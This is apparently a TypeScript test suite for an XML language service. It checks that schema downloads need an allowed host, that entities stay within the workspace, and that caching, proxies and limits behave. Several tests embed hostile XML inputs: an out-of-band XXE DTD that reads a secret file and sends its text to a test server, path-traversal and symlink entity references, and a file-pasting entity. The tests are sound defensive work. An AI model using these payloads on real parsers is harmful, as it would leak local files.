import assert from 'node:assert/strict';
import { execFileSync } from 'node:child_process';
import { readdirSync, readFileSync, symlinkSync, writeFileSync } from 'node:fs';
import { hostToAllow } from '@xylem/schema/binding';
import {
  hostOf,
  isHostAllowed,
  normalizeHost,
  relativeAddress,
  resolveAddress,
} from '../../../shared-schema/src/sources/address';
import { readRegularFile } from '../../src/host/node/regular-file';
import { catalog, loopback, Project, redirect, REQUIRED, xsd, XSI } from './binding-support';

const NUMBER = xsd('<xs:element name="n" type="xs:int"/>');
const hinted = (location: string, content = 'x') =>
  `<n ${XSI} xsi:noNamespaceSchemaLocation="${location}">${content}</n>`;
const allowing = (...allowedHosts: string[]) => ({ downloads: { allowedHosts } });
const onPosix = process.platform === 'win32' ? it.skip : it;

describe('addresses', () => {
  it('knows every spelling of a network share as remote', () => {
    for (const written of [
      '\\\\nas\\s\\a',
      '//nas/s/a',
      'file://nas/s/a',
      'file:////nas/s/a',
      'file:///%5Cnas%5Cs/a',
      '/.//nas/s/a',
    ]) {
      assert.equal(hostOf(resolveAddress(written, 'file:///c%3A/d/x.xml')!), 'nas', written);
    }
  });

  it('gives a file one spelling', () => {
    for (const written of ['a b+.xsd', 'a%20b%2b.xsd#top', 'C:\\d\\a b+.xsd', 'file://localhost/C:/d/./a b+.xsd']) {
      assert.equal(resolveAddress(written, 'file:///c%3A/d/x.xml'), 'file:///c%3A/d/a%20b%2B.xsd', written);
    }
  });

  it('matches a host exactly', () => {
    const allows = (host: string) => (url: string) => isHostAllowed(url, [host]);
    const urls = [
      'http://a.test/',
      'https://A.test:8443/',
      'http://b.a.test/',
      'http://a.test.b.test/',
      'http://a.test@b.test/',
    ];
    assert.deepEqual(urls.map(allows('A.test')), [true, true, false, false, false]);
    assert.deepEqual(urls.map(allows('a.test:80')), [true, false, false, false, false]);
    assert.deepEqual(['*', '*.test', 'http://a.test', '', '[::1]:80'].map(normalizeHost), [
      undefined,
      undefined,
      undefined,
      undefined,
      '[::1]:80',
    ]);
  });

  it('makes relative paths where there are any', () => {
    const from = (target: string) => relativeAddress(target, 'file:///c%3A/p/docs/x.xml');
    assert.deepEqual(['file:///c:/p/docs/a.xsd', 'file:///c:/p/s/a b.xsd', 'file:///d:/a.xsd'].map(from), [
      'a.xsd',
      '../s/a%20b.xsd',
      'file:///d%3A/a.xsd',
    ]);
  });
});

describe('files', () => {
  const using = (entity: string) =>
    `<!DOCTYPE a [<!ELEMENT a (b)><!ELEMENT b EMPTY><!ENTITY e SYSTEM "${entity}">]><a>«&e;»</a>`;

  it('takes an entity from within the workspace only', () => {
    const project = new Project({
      'in/c.xml': '<b x=""/>',
      '../secret.xml': '<b x=""/>',
      '../project-2/c.xml': '<b x=""/>',
    });
    project.finds(using('in/c.xml'), 'unknown-attribute');
    project.findsIn('in/deeper/test.xml', using('../c.xml'), 'unknown-attribute');
    for (const outside of ['../secret.xml', '../project-2/c.xml', project.uri('../secret.xml')]) {
      assert.match(project.finds(using(outside), 'warning unreadable-entity')[0].message, /within the workspace/);
    }
  });

  it("counts a document's own folder", () => {
    new Project({ '../other/c.xml': '<b x=""/>' }).findsIn('../other/test.xml', using('c.xml'), 'unknown-attribute');
  });

  onPosix('resolves symbolic links first', () => {
    const project = new Project({ '../secret.xml': '<b x=""/>' });
    symlinkSync(project.path('..'), project.path('link'));
    project.finds(using('link/secret.xml'), 'warning unreadable-entity');
  });

  it('reads a DTD anywhere, but pastes no outside file into a value', () => {
    const project = new Project({
      '../secret.txt': 'secret',
      '../a.dtd': '<!ELEMENT a EMPTY>',
      'paste.dtd': '<!ENTITY % file SYSTEM "../secret.txt"><!ENTITY e "%file;">',
    });
    project.finds('<!DOCTYPE a SYSTEM "../a.dtd"><a>«x»</a>', 'unexpected-text');
    const source = '<!DOCTYPE a SYSTEM "«paste.dtd»"><a>&e;</a>';
    project.finds(source, 'warning unreadable-schema');
    assert.doesNotMatch(project.open(source).document.tree.doctype.replacementText('e') ?? '', /secret/);
  });

  it('reads no external entity in an untrusted workspace, and still a local schema', () => {
    const project = new Project(
      { 'c.xml': '<b x=""/>', 'a.dtd': '<!ELEMENT a EMPTY>', 'n.xsd': NUMBER },
      { trusted: () => false },
    );
    project.finds(using('c.xml'), 'warning unreadable-entity');
    project.finds('<!DOCTYPE a SYSTEM "«a.dtd»"><a>x</a>', 'information unreadable-schema');
    project.finds(hinted('n.xsd', '«x»'), 'invalid-value');
  });

  onPosix('does not open a pipe', () => {
    const project = new Project();
    execFileSync('mkfifo', [project.path('pipe.xsd')]);
    assert.match(project.problems(hinted('pipe.xsd'))[0].message, /not a regular file/);
  });

  it('refuses a file that is too large, or cannot be decoded', () => {
    const project = new Project({
      'big.xsd': 'x'.repeat(2001),
      'bad.xsd': new Uint8Array([0x3c, 0x61, 0x3e, 0x0a, 0xff]),
    });
    assert.throws(() => readRegularFile(project.path('big.xsd'), 2000), /larger than the limit of 0.002 MB/);
    assert.match(project.problems(hinted('bad.xsd'))[0].message, /line 2 cannot be decoded/);
  });
});

describe('downloads', () => {
  const serve = loopback();
  const failure = async (project: Project, url: string) =>
    (await project.download(hinted(url))).problems(hinted(url))[0].message;

  it('contact no host until it is allowed, and give one note with the host', async () => {
    const { url, host, requests } = await serve({ '/n.xsd': NUMBER });
    const source = `<!DOCTYPE n SYSTEM "«${url}/n.dtd»">${hinted(`${url}/n.xsd`)}`;
    const project = await new Project().download(source);
    const [note, ...others] = project.problems(source);
    assert.deepEqual(
      [note.code, note.severity, hostToAllow(note), others],
      ['download-not-allowed', 'information', host, []],
    );
    assert.deepEqual(project.service.bind(project.open(source).document).hosts, [host]);
    project.with(REQUIRED).finds(hinted(`«${url}/n.xsd»`), 'download-not-allowed');
    assert.deepEqual(requests, []);
  });

  it('treat a network share as a host', () => {
    assert.equal(hostToAllow(new Project().problems(hinted('\\\\127.0.0.1\\share\\n.xsd'))[0]), '127.0.0.1');
  });

  it('fetch each part once, say nothing meanwhile, and tell which documents to check again', async () => {
    const { url, host, requests } = await serve({
      '/s/a.xsd': xsd('<xs:include schemaLocation="n.xsd"/>'),
      '/s/n.xsd': NUMBER,
    });
    const changed: string[] = [];
    const project = new Project({}, { onChanged: (uris) => changed.push(...uris) }).with(allowing(host));
    project.finds(hinted(`${url}/s/a.xsd`));
    (await project.download(hinted(`${url}/s/a.xsd`))).finds(hinted(`${url}/s/a.xsd`, '«x»'), 'invalid-value');
    assert.deepEqual(requests, ['/s/a.xsd', '/s/n.xsd']);
    assert.deepEqual(changed, [project.uri('test.xml'), project.uri('test.xml')]);
  });

  it('fetch a DTD with its modules', async () => {
    const { url, host } = await serve({ '/n.dtd': '<!ENTITY % m SYSTEM "m.mod">%m;', '/m.mod': '<!ELEMENT n EMPTY>' });
    const source = `<!DOCTYPE n SYSTEM "${url}/n.dtd"><n>«x»</n>`;
    (await new Project().with(allowing(host)).download(source)).finds(source, 'unexpected-text');
  });

  it('work offline from a cache that is named by hash, with no need to allow the host again', async () => {
    const { url, host, stop } = await serve({ '/n.xsd': NUMBER });
    const source = hinted(`${url}/n.xsd`, '«x»');
    const first = await new Project().with(allowing(host)).download(source);
    stop();
    assert.match(readdirSync(first.path('../cache/downloads-v1')).join(), /^[0-9a-f]{64}\.xsd$/);
    const shown = first.service.locate(`${url}/n.xsd`)!.uri;
    assert.match(shown, /^file:.*downloads-v1\/.*\/n\.xsd$/);
    assert.equal(readFileSync(new URL(shown), 'utf8'), NUMBER);
    const second = new Project({}, { cacheFolder: first.path('../cache') });
    second.finds(source, 'invalid-value');
    assert.equal(second.service.pendingDownloads(), undefined);
    second.finds(hinted(`«${url}/other.xsd»`), 'information download-not-allowed');
  });

  it('are refreshed on request, and keep the old copy when that fails', async () => {
    const { url, host, routes, stop } = await serve({ '/n.xsd': xsd('<xs:element name="n"/>') });
    const source = hinted(`${url}/n.xsd`, '«x»');
    const project = await new Project().with(allowing(host)).download(source);
    routes['/n.xsd'] = NUMBER;
    assert.deepEqual((await project.download(source)).problems(source), []);
    assert.deepEqual(project.service.refresh(), [project.uri('test.xml')]);
    (await project.download(source)).finds(source, 'invalid-value');
    stop();
    project.service.refresh();
    (await project.download(source)).finds(source, 'invalid-value');
  });

  it('follow a redirect only to an allowed host, and count addresses from where it leads', async () => {
    const other = await serve({ '/s/a.xsd': xsd('<xs:include schemaLocation="n.xsd"/>'), '/s/n.xsd': NUMBER });
    const { url, host } = await serve({ '/a.xsd': redirect(`${other.url}/s/a.xsd`) });
    const source = hinted(`${url}/a.xsd`, '«x»');
    const project = await new Project().with(allowing(host)).download(source);
    assert.deepEqual([project.problems(source).map(hostToAllow), other.requests], [[other.host], []]);
    (await project.with(allowing(host, other.host)).download(source)).finds(source, 'invalid-value');
  });

  it('stop at the limits, and cache nothing of a failure', async () => {
    const project = new Project(
      { 'n.xsd': NUMBER },
      { downloadLimits: { maxBytes: 1000, milliseconds: 30_000, maxRedirects: 2 } },
    );
    const { url, host } = await serve({
      '/large': 'x'.repeat(1001),
      '/loop': redirect('/loop'),
      '/file': redirect(project.uri('n.xsd')),
      '/cut': (_, response) => response.writeHead(200, { 'content-length': 500 }).write('<', () => response.destroy()),
      '/stalled': (_, response) => response.writeHead(200).write('<'),
    });
    project.with(allowing(host));
    assert.match(await failure(project, `${url}/large`), /larger than the limit/);
    assert.match(await failure(project, `${url}/loop`), /redirects more than 2 times/);
    assert.match(await failure(project, `${url}/file`), /not HTTP/);
    assert.match(await failure(project, `${url}/cut`), /broken off/);
    assert.match(await failure(project, `${url}/gone`), /404 Not Found/);
    assert.throws(() => readdirSync(project.path('../cache')));
    const hasty = new Project({}, { downloadLimits: { maxBytes: 1000, milliseconds: 50, maxRedirects: 2 } });
    assert.match(await failure(hasty.with(allowing(host)), `${url}/stalled`), /took more than 0.05 seconds/);
  });

  it('say so when the cache cannot be written', async () => {
    const { url, host } = await serve({ '/n.xsd': NUMBER });
    assert.match(
      await failure(new Project({ '../cache': 'a file' }).with(allowing(host)), `${url}/n.xsd`),
      /cache cannot be written/,
    );
  });

  it("go through the editor's proxy, or else the environment's", async () => {
    const { url, host, requests } = await serve({ '/n.xsd': NUMBER });
    const [editor, environment] = [
      await serve({ [`${url}/n.xsd`]: NUMBER }),
      await serve({ [`${url}/n.xsd`]: NUMBER }),
    ];
    const counts = async (proxy?: string) => {
      await new Project({}, { proxy: () => ({ proxy }) }).with(allowing(host)).download(hinted(`${url}/n.xsd`));
      return [editor.requests.length, environment.requests.length, requests.length];
    };
    process.env.HTTP_PROXY = environment.url;
    assert.deepEqual(await counts(editor.url), [1, 0, 0]);
    assert.deepEqual(await counts(), [1, 1, 0]);
    process.env.NO_PROXY = '127.0.0.1';
    assert.deepEqual(await counts(), [1, 1, 1]);
  });

  it('ask the proxy for a tunnel to HTTPS', async () => {
    const [{ host }, proxy] = [await serve({}), await serve({})];
    const tunnels: string[] = [];
    proxy.server.on(
      'connect',
      (request, socket) => tunnels.push(request.url!) && socket.end('HTTP/1.1 403 Forbidden\r\n\r\n'),
    );
    assert.match(
      await failure(
        new Project({}, { proxy: () => ({ proxy: proxy.url }) }).with(allowing(host)),
        `https://${host}/n.xsd`,
      ),
      /403/,
    );
    assert.deepEqual(tunnels, [host]);
  });

  it('are not needed for what a catalog maps, or for the attributes of XML', async () => {
    const { url, host, requests } = await serve({});
    const xml = `<xs:import namespace="http://www.w3.org/XML/1998/namespace" schemaLocation="${url}/xml.xsd"/>`;
    const project = new Project({
      'c.xml': catalog(`<rewriteSystem systemIdStartString="${url}/s/" rewritePrefix="local/"/>`),
      'local/n.xsd': xsd(
        `${xml}<xs:element name="n"><xs:complexType><xs:attribute ref="xml:lang"/></xs:complexType></xs:element>`,
      ),
    });
    const source = hinted(`${url}/s/n.xsd`, '«x»').replace('<n', '<n xml:lang="en"');
    (await project.with({ ...allowing(host), catalogs: [project.uri('c.xml')] }).download(source)).finds(
      source,
      'unexpected-text',
    );
    assert.deepEqual(requests, []);
  });

  it('never happen in an untrusted workspace, or for an entity in content', async () => {
    const { url, host, requests } = await serve({});
    const untrusted = await new Project({}, { trusted: () => false })
      .with(allowing(host))
      .download(hinted(`${url}/n.xsd`));
    untrusted.finds(hinted(`«${url}/n.xsd»`), 'information unreadable-schema');
    const source = `<!DOCTYPE a [<!ENTITY e SYSTEM "${url}/e">]><a>«&e;»</a>`;
    (await new Project().with(allowing(host)).download(source)).finds(source, 'warning unreadable-entity');
    assert.deepEqual(requests, []);
  });

  it('never fetch an address that is built from the text of a file', async () => {
    const { url, host, requests } = await serve({});
    const dtd = `<!ENTITY % file SYSTEM "secret.txt"><!ENTITY % make "<!ENTITY &#37; send SYSTEM '${url}/?%file;'>">%make;%send;`;
    const source = '<!DOCTYPE a SYSTEM "«a.dtd»"><a/>';
    const project = await new Project({ 'a.dtd': dtd, 'secret.txt': 'swordfish' })
      .with(allowing(host))
      .download(source);
    assert.doesNotMatch(JSON.stringify(project.finds(source, 'warning unreadable-schema')), /swordfish/);
    assert.deepEqual(requests, []);
  });

  it('do not let a downloaded file read a local one', async () => {
    const project = new Project({ 'n.xsd': NUMBER });
    const { url, host } = await serve({ '/a.xsd': xsd(`<xs:include schemaLocation="${project.uri('n.xsd')}"/>`) });
    assert.match(await failure(project.with(allowing(host)), `${url}/a.xsd`), /may not refer to a local one/);
  });

  it("remember an allowed host in the user's own folder", async () => {
    const { url, host } = await serve({ '/n.xsd': NUMBER });
    const source = hinted(`${url}/n.xsd`, '«x»');
    const first = new Project({ '../config/allowed-hosts': '# Mine\nlocalhost:1' });
    first.problems(source);
    assert.deepEqual(first.service.allowHost(host), [first.uri('test.xml')]);
    first.service.allowHost(host);
    assert.throws(() => first.service.allowHost('a\nb'), /not a host name/);
    assert.equal(readFileSync(first.path('../config/allowed-hosts'), 'utf8'), `# Mine\nlocalhost:1\n${host}\n`);
    const second = await new Project({}, { configFolder: first.path('../config') }).download(source);
    second.finds(source, 'invalid-value');
    writeFileSync(first.path('../config/allowed-hosts'), '');
    second.service.refresh();
    assert.equal(hostToAllow(second.problems(hinted(`${url}/other.xsd`))[0]), host);
  });
});
